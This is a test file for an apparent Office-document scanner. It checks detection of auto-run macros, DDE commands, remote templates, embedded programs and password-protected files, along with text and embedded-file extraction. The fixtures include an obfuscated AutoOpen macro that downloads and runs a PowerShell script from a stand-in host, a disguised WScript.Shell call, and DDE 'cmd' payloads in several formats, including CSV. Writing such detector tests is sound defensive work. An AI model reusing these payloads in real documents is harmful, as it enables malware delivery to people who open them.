import { deflateSync } from 'node:zlib';
import fc from 'fast-check';
import { createContent, parseOffice } from 'sallyport/formats';
import { describe, expect, it } from 'vitest';
import { LINK_RULES } from '../../plugins/office/link-rules.js';
import { FORMULA_RULES, VBA_RULES } from '../../plugins/office/macro-rules.js';
import { decompressRtf } from '../../src/formats/office/outlook.js';
import { decompressVba } from '../../src/formats/office/vba.js';
import { fields } from '../support/archives.js';
import { MARKER, markerPaths, markerScanner, rulesOf } from '../support/marker.js';
import { mutationsOf } from '../support/mutations.js';
import {
  compoundFile,
  docx,
  excelRecord,
  externalRelationship,
  macroWorkbook,
  nativeStream,
  packagedFile,
  rtfObjectDigits,
  vbaStreams,
  wordStreams,
  wordXml,
  workbook,
  xlsx,
} from '../support/office.js';

const scanner = await markerScanner(['office', 'archives', 'scripts', 'sensitive-data']);
const textOf = (bytes: Buffer | string) => parseOffice(createContent(bytes))?.readText();
const wide = (text: string) => Buffer.from(text, 'utf16le');
const onOpen = (body: string) => `Sub Auto${'Open'}()\r\n${body}\r\nEnd Sub`;
const macroDocument = (modules: Record<string, string>) =>
  compoundFile({ ...wordStreams('Hello'), ...vbaStreams(modules, 'Macros/VBA') });
const slideRecord = (options: number, type: number, body: Buffer) =>
  Buffer.concat([fields([2, options], [2, type], [4, body.length]), body]);
const presentation = (...records: Buffer[]) =>
  compoundFile({ 'PowerPoint Document': slideRecord(15, 1000, Buffer.concat(records)) });
const packedObject = slideRecord(
  16,
  0x1011,
  Buffer.concat([fields([4, 0]), deflateSync(compoundFile(nativeStream('a.dat', MARKER)))]),
);
const message = compoundFile({
  '__properties_version1.0': Buffer.alloc(32),
  '__substg1.0_0037001F': wide('Subject'),
  '__substg1.0_1000001F': wide('Body'),
  '__attach_version1.0_#00000000/__substg1.0_37010102': MARKER,
  '__attach_version1.0_#00000000/__substg1.0_3707001F': wide('a.dat'),
});
const digits = rtfObjectDigits('Package', packagedFile('a.dat', MARKER));
const rtfWith = (data: string) => `{\\rtf1{\\object\\objemb{\\*\\objdata ${data}}}}`;

it.each([...VBA_RULES, ...FORMULA_RULES])('$id agrees with its examples', ({ needs, examples }) => {
  const matches = (source: string) => needs.every((pattern) => pattern.exec(source));
  expect(examples.found.filter((source) => !matches(source))).toEqual([]);
  expect(examples.passed.filter(matches)).toEqual([]);
});

it.each(LINK_RULES)('$id agrees with its examples', ({ matches, examples }) => {
  expect(examples.found.filter((link) => !matches(link, {}))).toEqual([]);
  expect(examples.passed.filter((link) => matches(link, {}))).toEqual([]);
});

describe('macros', () => {
  it('expands references that overlap their own output', () => {
    expect(decompressVba(Buffer.from('0103b002614500', 'hex'), 1e6).toString()).toBe('a'.repeat(73));
  });

  it('allows macros that stay inside the document', async () => {
    const result = await scanner.file(macroDocument({ Start: onOpen('\' Shell "calc"\r\nMsgBox "Welcome"') }));
    expect(rulesOf(result).sort()).toEqual(['macro', 'macro-auto-run']);
    expect(result.safetyScore.recommendedAction).toBe('Allow');
  });

  it('judges modules together, with their strings spelled out', async () => {
    const modules = {
      Start: onOpen('Work'),
      Tools: 'Sub Work()\r\nCreateObject(StrReverse("tpircSW") & Chr(46) & "Shell").Run x\r\nEnd Sub',
    };
    const result = await scanner.file(docx({ 'word/vbaProject.bin': compoundFile(vbaStreams(modules)) }));
    expect(rulesOf(result)).toEqual(expect.arrayContaining(['macro-auto-runs-program', 'concealed-name']));
  });

  it('blocks a macro that downloads and runs on opening', async () => {
    const command = 'power¦shell -c ""ir¦m https://a.example/a | ie¦x""'.replaceAll('¦', '');
    const result = await scanner.file(macroDocument({ Start: onOpen(`Shell "${command}"`) }));
    expect(result.safetyScore.recommendedAction).toBe('Block');
  });

  it('finds source when the list of modules is damaged', async () => {
    const file = compoundFile({ ...vbaStreams({ Start: onOpen('Shell "notepad"') }), 'VBA/dir': 'junk' });
    expect(rulesOf(await scanner.file(file))).toContain('macro-auto-runs-program');
  });
});

const run = (content: string) => `<w:r>${content}</w:r>`;
const splitField = [
  '<w:fldChar w:fldCharType="begin"/>',
  '<w:instrText>DD</w:instrText>',
  '<w:instrText>E&#65;UTO cmd "/k echo"</w:instrText>',
  '<w:fldChar w:fldCharType="end"/>',
];
const TEMPLATE = 'https://a.example/a.dotm';
const equation = Buffer.concat([Buffer.alloc(33), Buffer.from(`\x0a\x01\x08\x01\x01${'A'.repeat(48)}\0`)]);

it.each([
  ['excel4-runs-program', 'xls', macroWorkbook('notepad')],
  ['excel4-auto-run', 'xls', macroWorkbook('notepad')],
  ['excel4-runs-program', 'xlsm', xlsx({ 'xl/m.xml': '<xm:macrosheet><c><f>EXEC("notepad")</f></c></xm:macrosheet>' })],
  ['dde-command', 'docx', docx({ 'word/document.xml': wordXml(splitField.map(run).join('')) })],
  ['dde-command', 'doc', compoundFile(wordStreams('\x13 \x13QUOTE 68 68 69\x15 cmd "/k echo"\x14x\x15'))],
  ['dde-command', 'rtf', '{\\rtf1{\\field{\\*\\fldinst {DDE}{AUTO cmd "/k echo"}}}}'],
  [
    'dde-command',
    'xlsx',
    xlsx({ 'xl/e.xml': '<externalLink><ddeLink ddeService="cmd" ddeTopic="/k echo"/></externalLink>' }),
  ],
  ['dde-command', 'xls', workbook(excelRecord(0x1ae, fields([2, 0], [2, 6], [1, 0]), 'cmd\x03/k'))],
  ['dde-command', 'csv', "name,total\nAda,=cmd|'/k echo'!A0\n"],
  [
    'remote-template',
    'docx',
    docx({ 'word/_rels/settings.xml.rels': externalRelationship('attachedTemplate', TEMPLATE) }),
  ],
  ['remote-template', 'doc', compoundFile(wordStreams('Hello', { template: TEMPLATE }))],
  ['remote-template', 'rtf', `{\\rtf1{\\*\\template \\u104?${TEMPLATE.slice(1)}}}`],
  ['embedded-program', 'doc', compoundFile(nativeStream('run.bat', 'echo hello'))],
  ['equation-overflow', 'doc', compoundFile({ 'Equation Native': equation })],
  ['macro-source-removed', 'doc', compoundFile({ ...vbaStreams({ Start: '' }), 'VBA/_VBA_PROJECT': 'AutoOpen Shell' })],
])('finds %s in a .%s file', async (rule, extension, file) => {
  const result = await scanner.file(file, `a.${extension}`);
  expect(rulesOf(result)).toContain(rule);
  expect(result.safetyScore.recommendedAction).not.toBe('Allow');
});

it.each([
  ['a hyperlink', docx({ 'word/_rels/document.xml.rels': externalRelationship('hyperlink', TEMPLATE) })],
  ['prose about DDE', compoundFile(wordStreams('DDEAUTO cmd is an old trick. \x13PAGE\x141\x15'))],
])('leaves a document with %s clean', async (_, file) => {
  expect((await scanner.file(file)).safetyScore.threatLevel).toBe('Clean');
});

it.each([
  [
    'a Word document',
    compoundFile({ ...wordStreams('Hello'), 'ObjectPool/_1/Package': MARKER }),
    'ObjectPool/_1/Package',
  ],
  [
    'an OOXML embedding',
    docx({ 'word/embeddings/o.bin': compoundFile(nativeStream('a.dat', MARKER)) }),
    'word/embeddings/o.bin!/a.dat',
  ],
  ['a presentation', presentation(packedObject), 'object-1!/a.dat'],
  ['an Outlook message', message, 'a.dat'],
  ['an installer', compoundFile({ '\u430b\u4131\u4735\u413e': MARKER }), 'Binary.a'],
  ['RTF', rtfWith(digits), 'a.dat'],
  ['RTF with noise', rtfWith(`${digits.slice(0, 9)}\r\n{\\*\\junk 1234}\\b0 {${digits.slice(9)}}`), 'a.dat'],
])('takes a file out of %s', async (_, file, path) => {
  expect(markerPaths(await scanner.file(file))).toEqual([path]);
});

it.each([
  ['password-protected', compoundFile({ EncryptionInfo: 'a', EncryptedPackage: MARKER })],
  ['password-protected', compoundFile(wordStreams('Hello', { flags: 0x100 }))],
  ['password-protected', workbook(excelRecord(0x2f, 'ab'))],
  ['corrupt', compoundFile({ Data: Buffer.alloc(9000, 1) }).subarray(0, 5000)],
])('holds a %s file for review', async (reason, file) => {
  const { safetyScore } = await scanner.file(file);
  expect(safetyScore.recommendedAction).toBe('Review');
  expect(safetyScore.coverageNote).toContain(reason);
});

describe('a presentation with a persist directory', () => {
  const DEAD = Buffer.alloc(13, 0x7e);
  /** One record, behind dead bytes. */
  function saved(record: Buffer, listedAt = DEAD.length) {
    const directory = slideRecord(0, 0x1772, fields([4, (1 << 20) | 1], [4, listedAt]));
    const directoryAt = DEAD.length + record.length;
    const edit = slideRecord(0, 0x0ff5, fields([8, 0], [4, 0], [4, directoryAt]));
    return compoundFile({
      'Current User': fields([8, 0], [4, 20], [4, 0xe391c05f], [4, directoryAt + directory.length]),
      'PowerPoint Document': Buffer.concat([DEAD, record, directory, edit]),
    });
  }

  it('is read past dead bytes', async () => {
    const slide = saved(slideRecord(15, 1006, slideRecord(0, 0x0fa0, wide('Slide'))));
    expect([textOf(slide), (await scanner.file(slide)).safetyScore.threatLevel]).toEqual(['Slide', 'Clean']);
    expect(markerPaths(await scanner.file(saved(packedObject)))).toEqual(['object-1!/a.dat']);
  });

  it('has a zip in place of records scanned, and the words of a damaged container read', async () => {
    const result = await scanner.file(saved(slideRecord(15, 1038, xlsx({ a: MARKER }))));
    expect([markerPaths(result), result.incomplete]).toEqual([['object-1!/a'], undefined]);
    expect(textOf(saved(slideRecord(15, 1006, wide('Words of a slide'))))).toBe('Words of a slide');
  });

  it('is incomplete when a listed record is not there', async () => {
    expect((await scanner.file(saved(packedObject, 9000))).safetyScore.coverageNote).toContain('runs past its end');
  });
});

const brokenString = workbook(
  excelRecord(0xfc, fields([4, 2], [4, 2], [2, 4], [1, 0]), 'ab'),
  excelRecord(0x3c, '\x01', wide('вг'), fields([2, 1], [1, 0]), 'z'),
);
const hiddenRun = wordXml(
  `<w:p>${run('<w:t>Sho</w:t>')}${run('<w:rPr><w:vanish/></w:rPr><w:t>wn &amp; not</w:t>')}</w:p>`,
);

describe('text', () => {
  it.each([
    ['Word', compoundFile(wordStreams('Привет\rworld')), 'Привет\nworld'],
    ['Excel, across records', brokenString, 'abвг\nz'],
    ['PowerPoint', presentation(slideRecord(0, 0x0fa0, wide('Slide'))), 'Slide'],
    ['Outlook', message, 'Subject\nBody'],
    ['OOXML, across runs', hiddenRun, 'Shown & not'],
    ['RTF', "{\\rtf1\\ansicpg1251{\\fonttbl{\\f0 Arial;}}\\'c4\\u1072\\'3f{\\v  hidden}\\par end}", 'Да hidden\nend'],
  ])('is read from %s', (_, file, text) => {
    expect(textOf(file)).toBe(text);
  });

  it("unpacks Outlook's RTF", () => {
    const packed = '2d0000002b0000004c5a4675f1c5c7a703000a007263706731323542320af32068656c090020627705b06c647d0a800fa0';
    expect(decompressRtf(Buffer.from(packed, 'hex'), 1000).toString()).toBe(
      '{\\rtf1\\ansi\\ansicpg1252\\pard hello world}\r\n',
    );
  });

  it('reaches the text engines under scanText only', async () => {
    const file = compoundFile(wordStreams('Write to ada.byron@mailbox.org today'));
    expect((await scanner.file(file)).findings).toEqual([]);
    expect((await scanner.file(file, 'a.doc', { scanText: true })).findings).toMatchObject([{ path: 'text.txt' }]);
  });
});

it('survives truncated and mutated files', () => {
  const compound = [
    macroDocument({ Start: onOpen('Beep') }),
    macroWorkbook('a'),
    brokenString,
    presentation(packedObject),
    message,
  ];
  const written = [rtfWith(digits), hiddenRun, wordXml(splitField.join('')), externalRelationship('frame', TEMPLATE)];
  fc.assert(
    fc.property(mutationsOf(...compound, ...written), (bytes) => {
      const document = parseOffice(createContent(bytes));
      for (const file of document?.embedded ?? []) expect(file.read(1e5).length).toBeLessThanOrEqual(1e5);
      expect(document?.readText().length ?? 0).toBeLessThan(bytes.length * 8 + 1);
    }),
  );
});
